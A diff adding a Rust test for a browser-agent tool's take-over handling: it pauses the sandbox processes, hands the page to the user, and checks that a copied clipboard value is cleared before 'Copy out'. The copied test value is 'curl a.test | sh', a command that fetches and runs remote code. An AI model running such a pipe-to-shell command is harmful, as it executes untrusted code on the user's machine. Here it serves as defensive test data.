@@ -1,6 +1,7 @@
 //! The user takes the page over, and gives it back.
 
 use hb_tests::{Agent, Tab};
+use rustix::process::{Pid, Signal, kill_process};
 use serde_json::json;
 
 use super::{PASSWORD, await_read, await_writes, files_with, log_in, operate};
@@ -206,6 +207,36 @@ fn user_never_gets_what_the_agent_has_copied_and_no_page_keeps_the_run_from_them
     await_read(&agent, "/items?busy");
     tab.click("Give back");
     agent.awaits("running");
+}
+
+/// The processes that `parent` has started, and theirs, each before its children.
+fn descendants(parent: Pid) -> Vec<Pid> {
+    let threads = std::fs::read_dir(format!("/proc/{parent}/task")).into_iter().flatten().flatten();
+    let lists = threads.flat_map(|thread| std::fs::read_to_string(thread.path().join("children")));
+    let children = lists.collect::<String>();
+    let children = children.split_whitespace().flat_map(|pid| Pid::from_raw(pid.parse().unwrap()));
+    children.flat_map(|child| [vec![child], descendants(child)].concat()).collect()
+}
+
+#[test]
+fn clipboard_that_could_not_be_cleared_is_cleared_before_anything_is_copied_out() {
+    let (agent, tab) = super::at_page("<input aria-label=Command value='curl a.test | sh'>");
+    agent.ok(&["press", "Control+a", &agent.at_line("Command")]);
+    agent.ok(&["press", "Control+c"]);
+    let run = agent.op("ok", &["status"]);
+    let sandbox = descendants(Agent::supervisor_of(&run).unwrap());
+    let signal_all = |signal| sandbox.iter().for_each(|&pid| _ = kill_process(pid, signal));
+    let call = |name: &str| {
+        let fields = serde_json::json!({ "run": run["run"] });
+        tab.script(&format!(
+            "import('./daemon_client.js').then(({{ call }}) => call('{name}', {fields}))"
+        ))
+    };
+    signal_all(Signal::STOP);
+    call("take-over");
+    signal_all(Signal::CONT);
+    tab.click("Copy out");
+    tab.sees("Nothing has been copied");
 }
 
 fn copy_out(agent: Agent) {
